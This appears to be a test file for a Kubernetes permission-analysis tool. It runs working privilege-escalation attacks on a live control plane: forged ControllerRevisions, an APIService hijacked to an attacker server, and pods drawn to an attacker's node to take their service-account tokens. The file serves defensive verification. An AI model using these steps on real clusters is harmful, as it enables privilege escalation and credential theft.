// The steps that have a controller or the scheduler make a pod, each tried on a real control plane.

import { describe, expect, test } from 'vitest'
import { times } from '../../../support/generators/random'
import { eventually } from './live-server'
import {
  asNode,
  compare,
  create,
  isBoss,
  PROGRAMS,
  podOf,
  podsIn,
  send,
  server,
  tokenFor,
  tryBoth,
  tryGap,
  withControlPlane,
  withServer,
  workloadOf,
} from './live-steps'
import { account, guarded, object } from './support'

const bossPod = (ns, fits = (_) => true) =>
  eventually('a pod of the boss', async () =>
    (await podsIn(ns)).find((pod) => pod.spec.serviceAccountName === 'boss' && fits(pod)),
  )

/** With no kubelet, the furthest that it gets is past the authoriser. */
const mayExec = (me, ns, { metadata }) =>
  me('POST', `/api/v1/namespaces/${ns}/pods/${metadata.name}/exec?command=id&stdout=true`).catch(({ message }) =>
    message.includes('does not have a host assigned'),
  )

const waking = (kind, resource, asleep, awake) => ({
  name: `waking a ${kind}`,
  step: 'wakeWorkload',
  here: ['create pods/exec', `patch ${resource}`],
  objects: (ns) => [workloadOf(kind, `${ns}/w`, asleep)],
  attack: async (me, ns) =>
    (await send(me, 'PATCH', workloadOf(kind, `${ns}/w`), { spec: awake }, /\/.*/.exec(resource)?.[0])) &&
    mayExec(me, ns, await bossPod(ns)),
})

/** `makeCurrent` has the StatefulSet take a forged revision for the one that its first pods are of. */
const forging = (rule, makeCurrent) => ({
  name: `a forged revision, by ${rule}`,
  step: 'forgeRevision',
  here: ['create statefulsets.apps', 'create controllerrevisions.apps', rule],
  reach: '$-far/boss',
  objects: (ns) => [guarded(`${ns}-far`), account(`${ns}-far/boss`)],
  async attack(me, ns) {
    const spec = { podManagementPolicy: 'Parallel', updateStrategy: { rollingUpdate: { partition: 9 } } }
    const set = workloadOf('StatefulSet', `${ns}/w`, spec, { serviceAccountName: 'me' })
    // The garbage collector deletes a pod whose owner is in another namespace. A finalizer keeps it in sight.
    const template = { metadata: { finalizers: ['example.test/keep'] }, spec: { serviceAccountName: 'boss' } }
    const data = { metadata: { namespace: `${ns}-far` }, spec: { template } }
    const body = { metadata: { labels: { app: 'w' } }, revision: 1, data }
    const forged = (name) => object('apps/v1', 'ControllerRevision', `${ns}/${name}`, body)
    const attempt = async () => {
      const current = async () => (await send(server.admin, 'GET', set)).status.currentRevision
      return makeCurrent(me, set, forged(await eventually('a revision', current)))
    }
    if (!(await create(me, set)) || !(await create(me, forged('forged'))) || !(await attempt())) return false
    return eventually('a pod in the other namespace', async () => {
      const made = (await podsIn(`${ns}-far`)).find((pod) => pod.spec.serviceAccountName === 'boss')
      if (!made) await attempt()
      // The controller makes a pod when one is missing, as it is in a set that Pod Security or a quota holds up.
      await send(server.admin, 'DELETE', podOf(`${ns}/w-0`))
      return made
    })
  },
})

let decoys = 0

/** Gives the StatefulSet controller a few seconds of other work, since its requests are rate-limited. */
const distract = (me, ns) => {
  const spec = { replicas: 8, podManagementPolicy: 'Parallel' }
  const decoy = () => workloadOf('StatefulSet', `${ns}/decoy${decoys++}`, spec, { serviceAccountName: 'me' })
  return Promise.all(times(10, () => create(me, decoy())))
}

/** The controller makes the true revision again, so this is a race, which the attacker wins by keeping it busy. */
const replacing = (verb, remove) =>
  forging(`${verb} controllerrevisions.apps`, async (me, set, forged) => {
    const isForged = async () => (await send(server.admin, 'GET', forged))?.data.metadata
    if (await isForged()) return true
    await distract(me, set.metadata.namespace)
    if (!(await remove(me, forged))) return false
    for (let tries = 0; tries < 100 && !(await isForged()); tries++) await create(me, forged)
    return true
  })

const NO_OWNER = [{ apiVersion: 'v1', kind: 'ConfigMap', name: 'gone', uid: 'gone', controller: true }]
const JOBS = { name: 'jobs', kind: 'Job', namespaced: true, verbs: ['get', 'list', 'watch'] }

const CASES = [
  ...['Deployment', 'StatefulSet', 'ReplicaSet'].map((kind) =>
    waking(kind, `${kind.toLowerCase()}s.apps/scale`, { replicas: 0 }, { replicas: 1 }),
  ),
  waking('ReplicationController', 'replicationcontrollers/scale', { replicas: 0 }, { replicas: 1 }),
  waking('Job', 'jobs.batch', { suspend: true }, { suspend: false }),
  {
    name: 'mounting a token that its account withholds',
    step: 'automountToken',
    here: ['create pods/exec', 'patch serviceaccounts'],
    reach: '$/shy',
    objects: (ns) => [
      account(`${ns}/shy`, { automountServiceAccountToken: false }),
      workloadOf('ReplicaSet', `${ns}/w`, {}, { serviceAccountName: 'shy' }),
    ],
    async attack(me, ns) {
      if (!(await send(me, 'PATCH', account(`${ns}/shy`), { automountServiceAccountToken: true }))) return false
      const restarted = await eventually('a pod with a token', async () => {
        const [pod] = await podsIn(ns)
        if (pod && !pod.spec.volumes) await send(server.admin, 'DELETE', podOf(`${ns}/${pod.metadata.name}`))
        return pod?.spec.volumes && pod
      })
      return mayExec(me, ns, restarted)
    },
  },
  forging('patch statefulsets.apps/status', (me, set) =>
    send(me, 'PATCH', set, { status: { currentRevision: 'forged' } }, '/status'),
  ),
  replacing('delete', (me, made) => send(me, 'DELETE', made)),
  // The garbage collector does the deleting.
  replacing('patch', (me, made) => send(me, 'PATCH', made, { metadata: { ownerReferences: NO_OWNER } })),
  {
    name: 'an APIService that points at the attacker',
    step: 'redirectApi',
    here: ['create services'],
    everywhere: ['patch apiservices.apiregistration.k8s.io'],
    attack(me, ns) {
      const labels = { job: 'mine' }
      const job = workloadOf('Job', `${ns}/w`, { parallelism: 1, backoffLimit: 1, selector: { matchLabels: labels } })
      Object.assign(job.metadata, { uid: 'u', resourceVersion: '1' })
      job.spec.template.metadata = { labels }
      const answers = {
        '/apis/batch/v1': { kind: 'APIResourceList', apiVersion: 'v1', groupVersion: 'batch/v1', resources: [JOBS] },
        '/apis/batch/v1/jobs': {
          kind: 'JobList',
          apiVersion: 'batch/v1',
          metadata: { resourceVersion: '1' },
          items: [job],
        },
        [`/apis/batch/v1/namespaces/${ns}/jobs/w`]: job,
      }
      // A client that is refused a streamed list asks for a plain one.
      const answer = ({ url }) =>
        url.includes('watch=true')
          ? url.includes('sendInitialEvents')
            ? undefined
            : 'open'
          : answers[url.split('?')[0]]
      return withServer(answer, async (port) => {
        const api = object('apiregistration.k8s.io/v1', 'APIService', 'v1.batch')
        const service = object('v1', 'Service', `${ns}/s`, {
          spec: { type: 'ExternalName', externalName: '127.0.0.1' },
        })
        const spec = { service: { namespace: ns, name: 's', port }, insecureSkipTLSVerify: true }
        if (!(await create(me, service)) || !(await send(me, 'PATCH', api, { spec }))) return false
        await eventually(
          'the API',
          async () =>
            (await server.admin('GET', '/apis/batch/v1/jobs').catch(() => {}))?.items[0]?.metadata.uid === 'u',
        )
        // This stands for the minutes after which a watch ends and is begun again.
        await server.restartControllers()
        const pod = await bossPod(ns)
        await send(server.admin, 'PATCH', api, { spec: { service: null, insecureSkipTLSVerify: null } })
        return pod
      })
    },
  },
]

const nodeOf = (name, labels = {}) =>
  object('v1', 'Node', name, {
    metadata: { labels },
    status: { conditions: [{ type: 'Ready', status: 'True' }], allocatable: { pods: '9' } },
  })

/** The boss's pod is on the node `far`. The attacker holds the node `own`, where a pod runs as `me`. */
const drawing = (name, rules, draw, { kind = 'ReplicaSet', label = 'pool', step = 'drawPod' } = {}) => ({
  ...{ name, step, ...rules, from: 'node:$-own', isListed: true },
  objects: (ns) => [
    nodeOf(`${ns}-far`, { [label]: ns }),
    workloadOf(kind, `${ns}/w`, {}, { nodeSelector: { [label]: ns } }),
  ],
  async prepare(ns) {
    await bossPod(ns, ({ spec }) => spec.nodeName)
    const own = nodeOf(`${ns}-own`, kind === 'DaemonSet' ? {} : { [label]: ns })
    await create(server.admin, own)
    await create(server.admin, podOf(`${ns}/agent`, { serviceAccountName: 'me', nodeName: `${ns}-own` }))
    return [own, await server.admin('GET', `/api/v1/namespaces/${ns}/pods`)]
  },
  async attack(me, ns) {
    const [node, old] = [asNode(`${ns}-own`), await bossPod(ns)]
    if (!(await draw(me, ns, podOf(`${ns}/${old.metadata.name}`), node))) return false
    const { metadata } = await bossPod(ns, ({ spec }) => spec.nodeName === `${ns}-own`)
    const boundObjectRef = { apiVersion: 'v1', kind: 'Pod', name: metadata.name, uid: metadata.uid }
    return isBoss(ns, await eventually('its token', () => tokenFor(node, `${ns}/boss`, { boundObjectRef })))
  },
})

const fill = (me, ns) => send(me, 'PATCH', nodeOf(`${ns}-far`), { status: { allocatable: { pods: '0' } } }, '/status')
const UNSEATING = {
  'delete pods': (me, pod) => send(me, 'DELETE', pod),
  'create pods/eviction': (me, pod) =>
    send(me, 'POST', pod, { apiVersion: 'policy/v1', kind: 'Eviction', metadata: pod.metadata }, '/eviction'),
  'patch pods/status': (me, pod) => send(me, 'PATCH', pod, { status: { phase: 'Failed' } }, '/status'),
}

/** The scheduler is kept out of it. On a real cluster this is a race, which can be run any number of times. */
const binding = (resource, post) =>
  drawing(
    `binding the replacement by ${resource}`,
    { here: ['delete pods', `create ${resource}`] },
    async (me, ns, pod) => {
      for (const end of ['far', 'own'])
        await send(server.admin, 'PATCH', nodeOf(`${ns}-${end}`), { spec: { unschedulable: true } })
      if (!(await send(me, 'DELETE', pod))) return false
      const { metadata } = await bossPod(ns, ({ spec }) => !spec.nodeName)
      return post(me, object('v1', 'Binding', `${ns}/${metadata.name}`, { target: { name: `${ns}-own` } }))
    },
  )

const labelling = (label) =>
  drawing(
    'a node that labels itself',
    {},
    (_, ns, __, node) => send(node, 'PATCH', nodeOf(`${ns}-own`), { metadata: { labels: { [label]: ns } } }),
    { kind: 'DaemonSet', label, step: 'labelOwnNode' },
  )

const DRAWING = [
  drawing('deleting the other node', { everywhere: ['delete nodes'] }, (me, ns) =>
    send(me, 'DELETE', nodeOf(`${ns}-far`)),
  ),
  drawing('tainting the other node', { everywhere: ['patch nodes'] }, (me, ns) =>
    send(me, 'PATCH', nodeOf(`${ns}-far`), { spec: { taints: [{ key: 'out', effect: 'NoExecute' }] } }),
  ),
  ...Object.entries(UNSEATING).map(([rule, unseat]) =>
    drawing(
      `reporting the other node as full, and ${rule}`,
      { here: [rule], everywhere: ['patch nodes/status'] },
      async (me, ns, pod) => (await fill(me, ns)) && unseat(me, pod),
    ),
  ),
  binding('bindings', create),
  binding('pods/binding', (me, made) => send(me, 'POST', { ...made, kind: 'Pod' }, made, '/binding')),
  labelling('pool'),
]

/** Where the scheduler puts a new pod is not followed. Here it has no other node with room. */
const multiplying = (rule, multiply, kind = 'ReplicaSet') => ({
  ...drawing(
    `new pods, by ${rule}`,
    { here: [rule] },
    async (me, ns) => (await fill(server.admin, ns)) && multiply(me, ns),
    { kind },
  ),
  gap: `permission:${rule.split(' ')[1]}`,
})
const replicaSetIn = async (ns) => {
  const { items } = await server.admin('GET', `/apis/apps/v1/namespaces/${ns}/replicasets`)
  return workloadOf('ReplicaSet', `${ns}/${items[0].metadata.name}`)
}

const MULTIPLYING = [
  multiplying('patch replicasets.apps/scale', async (me, ns) =>
    send(me, 'PATCH', await replicaSetIn(ns), { spec: { replicas: 2 } }, '/scale'),
  ),
  multiplying('create horizontalpodautoscalers.autoscaling', (me, ns) => {
    const scaleTargetRef = { apiVersion: 'apps/v1', kind: 'ReplicaSet', name: 'w' }
    const spec = { scaleTargetRef, minReplicas: 2, maxReplicas: 2 }
    return create(me, object('autoscaling/v1', 'HorizontalPodAutoscaler', `${ns}/h`, { spec }))
  }),
  multiplying('delete replicasets.apps', async (me, ns) => send(me, 'DELETE', await replicaSetIn(ns)), 'Deployment'),
  multiplying(
    'patch replicasets.apps/status',
    async (me, ns) => send(me, 'PATCH', await replicaSetIn(ns), { metadata: { ownerReferences: NO_OWNER } }, '/status'),
    'Deployment',
  ),
]

describe.skipIf(!PROGRAMS)('on the control plane in LEAKPATH_KUBERNETES', { timeout: 300_000 }, () => {
  describe('with no nodes', () => {
    withControlPlane()
    test.for(CASES)('$name', tryBoth)
  })

  describe('with a scheduler', () => {
    withControlPlane({ schedules: true })
    // The pods of a deleted node go after a minute, in which the others are tried.
    test.concurrent.for(DRAWING)('$name', tryBoth)

    test.concurrent.for(MULTIPLYING)('$name', tryGap)

    test('a node cannot give itself a label that NodeRestriction keeps', async () => {
      const tried = labelling('node-restriction.kubernetes.io/pool')
      expect(await compare(tried)).toEqual({ onServer: false, steps: undefined })
    })
  })
})
